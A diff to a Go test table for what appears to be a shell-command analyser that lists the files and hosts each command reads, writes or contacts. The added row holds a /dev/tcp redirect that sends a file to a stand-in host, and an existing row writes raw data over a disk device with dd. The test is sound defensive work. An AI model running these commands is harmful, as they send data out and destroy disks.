@@ -48,6 +48,7 @@ func TestCommands(t *testing.T) {
 		{`grep -A 3 -rn .env src; rg -g '*.go' -e a -e b lib`, "</w/src </w/lib"},
 		{`sed -n 1p a; sed -i.bak -e s/a/b/ b; perl -pi -e s/a/b/ c`, "</w/a </w/b </w/c >/w/b >/w/c"},
 		{`jq --arg k v .x a.json; awk -F: '{print}' n=1 b`, "</w/a.json </w/b"},
+		{`yq eval .env a; cat b >/dev/tcp/a.test/1`, "</w/a </w/b @a.test ^/w/b"},
 		{`cp -r a b dir; mv c d; ln -s /x l; cp e /tmp/`, "</w/a </w/b </w/e >/w/dir/a >/w/dir/b >/w/c >/w/d >/w/l >/tmp/e"},
 		{`chmod 600 a; chmod -x b; chown -R u:g c; rm -f d; x | tee -a e`, ">/w/a >/w/b >/w/c >/w/d >/w/e"},
 		{`dd if=a of=/dev/sdz bs=1M; diff <(sort b) c`, "</w/a </w/c </w/b >/dev/sdz"},
